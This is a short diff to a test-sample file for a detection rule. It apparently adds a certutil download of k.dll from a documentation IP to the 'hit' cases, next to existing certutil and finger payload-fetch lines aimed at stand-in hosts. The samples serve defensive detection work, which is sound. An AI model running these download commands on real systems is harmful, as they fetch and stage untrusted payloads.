@@ -22,6 +22,8 @@ samples:
       CommandLine: 'certutil -urlcache -split -f http://198.51.100.7/a.exe a.exe'
     - Image: 'C:\Windows\System32\finger.exe'
       CommandLine: 'finger cmd@198.51.100.7'
+    - Image: 'C:\Windows\System32\certutil.exe'
+      CommandLine: 'certutil -urlcache -split -f http://203.0.113.5/k.dll k.dll'
   miss:
     - Image: 'C:\Windows\System32\certutil.exe'
       CommandLine: 'certutil -urlcache * delete'
